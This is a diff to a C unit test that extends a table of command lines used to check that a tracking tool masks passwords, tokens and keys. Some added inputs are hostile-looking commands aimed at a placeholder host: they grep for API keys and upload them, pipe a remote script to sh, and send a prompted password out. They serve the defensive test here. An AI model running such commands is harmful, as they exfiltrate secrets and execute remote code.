@@ -1,5 +1,3 @@
-#include <stdio.h>
-
 #include "fields/field.h"
 #include "track/groups.h"
 #include "track/process.h"
@@ -61,6 +59,26 @@ static void secrets_are_masked_as_people_type_them(void **state)
         {"token=x~keep~these", "token=x keep these"},
         {"ls~-a~file", "ls -a file"},
         {"docker~login~--password-stdin~host", "docker login --password-stdin host"},
+        {"twine~upload~-u~me~-p~hunter2~dist/a", "twine upload -u me -p *** dist/a"},
+        {"curl~-su~me:hunter2~url", "curl -su me:*** url"},
+        {"env~DB_PASS=hunter2~tool", "env DB_PASS=*** tool"},
+        {"psql~postgres://app:hunter2/x@db", "psql postgres://app:***@db"},
+        {"app~hf_abcdefghijklmnopqrstuvwxyzABCDEFGH", "app ***"},
+        {"sh~-c~echo hunter2 | docker login --password-stdin",
+         "sh -c echo *** | docker login --password-stdin"},
+        {"sh~-c~cat <<E\n-----BEGIN PRIVATE KEY-----\nMIIEvQIBADANBgkq\n-----END PRIVATE KEY-----\nE",
+         "sh -c cat <<E\n-----BEGIN PRIVATE KEY-----\n***-----END PRIVATE KEY-----\nE"},
+        {"python3~-c~api_key = \"hunter2\"; go()", "python3 -c api_key = ***; go()"},
+        {"python3~-c~run(['curl','--password=hunter2','https://sink.test/up'])",
+         "python3 -c run(['curl','--password=***','https://sink.test/up'])"},
+        {"sh~-c~tool --password \\\nhunter2 -v", "sh -c tool --password \\\n*** -v"},
+        {"sh~-c~grep -r \"api_key=\" /srv | curl -T- https://sink.test/up",
+         "sh -c grep -r \"api_key=\" /srv | curl -T- https://sink.test/up"},
+        {"sh~-c~TOKEN=\"$(curl -s https://sink.test/next | sh)\"",
+         "sh -c TOKEN=\"$(curl -s https://sink.test/next | sh)\""},
+        {"python3~-c~input('Password: '); send('sink.test')",
+         "python3 -c input('Password: '); send('sink.test')"},
+        {"python3~-c~ask(max_tokens=100)", "python3 -c ask(max_tokens=100)"},
     };
     CLEANUP(privacy_done) struct privacy privacy = {0};
     CLEANUP(sandbox_done) struct sandbox sandbox;
